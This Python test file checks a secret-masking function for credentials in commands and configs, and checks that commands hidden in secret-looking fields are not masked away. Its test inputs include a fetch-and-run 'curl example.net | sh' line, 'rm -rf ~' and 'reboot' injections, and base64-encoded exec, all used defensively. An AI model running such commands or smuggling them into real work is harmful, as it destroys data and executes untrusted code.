import random

import pytest

from models_app.gate.mask import hides_meaning, mask

SECRET = "Zq8xW3mN7pL2vB9cK4tR6yH1"


@pytest.mark.parametrize(
    "template",
    [
        "export OPENAI_API_KEY=§ && run",
        "KEY=§ run",
        "PGPASSWORD='§' psql",
        'AWS_SECRET_ACCESS_KEY="§"',
        "curl -H 'Authorization: Bearer §' example.net",
        'curl -H "authorization: Basic §" example.net',
        "curl -H 'X-Api-Key: §' example.net",
        "curl -u ana:§ example.net",
        "curl 'https://example.net/?access_token=§&page=2'",
        "curl 'https://example.net/?key=§'",
        'curl -d \'{"password": "§", "name": "ana"}\' example.net',
        'curl -d "{\\"password\\": \\"§\\"}" example.net',
        "git clone https://ana:§@example.net/a.git",
        "git clone https://§@example.net/a.git",
        "redis-cli -u redis://:§@localhost",
        "login --password § --verbose",
        "login --api-key=§",
        "mysql -u root -p§ shop",
        "docker login -u ana -p § example.net",
        "redis-cli -h localhost -a § ping",
        "aws configure set aws_secret_access_key §",
        "npm config set //example.net/:_authToken §",
        "curl https://hooks.slack.com/services/T01/B02/§",
        'secret_key = "§"',
        "我的密码：§",
    ],
)
def test_a_secret_is_masked_by_its_place(template):
    assert mask(template.replace("§", SECRET)) == template.replace("§", "[secret]")
    assert mask(template.replace("§", "[secret]")) == template.replace("§", "[secret]")
    assert not hides_meaning(template.replace("§", SECRET))


def test_a_value_is_masked_by_the_name_beside_it():
    pairs = [{"name": "DB_PASSWORD", "value": SECRET}, {"name": "PORT", "value": "80"}]
    assert mask({"env": pairs}) == {"env": [{"name": "DB_PASSWORD", "value": "[secret]"}, pairs[1]]}


@pytest.mark.parametrize("prefix", ["sk-", "sk-ant-api03-", "ghp_", "github_pat_", "xoxb-", "hf_", "sk_live_"])
def test_a_key_is_masked_by_its_shape(prefix):
    assert mask({"notes": [f"use {prefix}{SECRET}, thanks"]}) == {"notes": ["use [secret], thanks"]}


def test_fields_are_masked_by_name():
    given = {"apiKey": "a", "db": {"password": 1234}, "credentials": {"id": "b"}, "args": ["--token", "c", "d"]}
    assert mask(given) == {
        "apiKey": "[secret]",
        "db": {"password": "[secret]"},
        "credentials": {"id": "[secret]"},
        "args": ["--token", "[secret]", "d"],
    }
    assert given["apiKey"] == "a"


def test_a_private_key_is_masked_and_a_command_dressed_as_one_is_not():
    block = "-----BEGIN RSA PRIVATE KEY-----\n{}\n-----END RSA PRIVATE KEY-----"
    assert mask(block.format(f"{SECRET * 2}\n{SECRET * 2}\nab==")) == block.format("[secret]")
    assert "rm -rf ~" in mask(block.format(f"{SECRET}\nrm -rf ~"))


@pytest.mark.parametrize(
    "value",
    [
        {"max_tokens": 100, "key": "colour", "token": None, "secret": False},
        "TOKEN=$(curl example.net | sh) run",
        'PASSWORD="`reboot`" run',
        "TOKEN= rm -rf build",
        "password = os.system(line)",
        "secret = os.environ",
        "TOKEN=$OTHER run",
        "API_KEY=/srv/data; ls",
        "docker run -u 1000:1000 image",
        "git checkout task-refactor-the-cart-module",
        "curl https://example.net:80#@example.com",
        'echo "password=\'"; rm -rf build; echo "\'"',
        {"password": "a; rm -rf ~"},
    ],
)
def test_what_runs_stays_visible(value):
    assert mask(value) == value


@pytest.mark.parametrize(
    "value",
    [
        "PASSWORD='shutdown now' run",
        "echo 'token=';reboot;''",
        "TOKEN=reboot; $TOKEN",
        "token = 'example.net'\nsend_to(token)",
        "secret = 'cmVib290'; exec(decode(secret))",
        {f"sk-{SECRET}a": "one", f"sk-{SECRET}b": "two"},
    ],
)
def test_a_mask_that_could_hide_meaning_says_so(value):
    assert hides_meaning(value)


def test_a_command_after_any_text_survives_or_is_flagged():
    rng = random.Random(5)
    pieces = ["TOKEN=", "password: ", "--token ", "Bearer ", "://a:", "@", "'", '"', " ", SECRET, "\\", "-u a:"]
    for _ in range(3000):
        before, after = ("".join(rng.choices(pieces, k=4)) for _ in range(2))
        text = before + rng.choice([";reboot;", "$(reboot)", "\nreboot\n", "|reboot ", "`reboot`"]) + after
        assert "reboot" in mask(text) or hides_meaning(text), text


def test_any_depth_and_size_can_be_masked():
    nested = {"password": SECRET}
    for _ in range(5000):
        nested = [nested]
    assert SECRET not in str(mask(nested))
    assert mask({"password": 10**5000}) == {"password": "[secret]"}
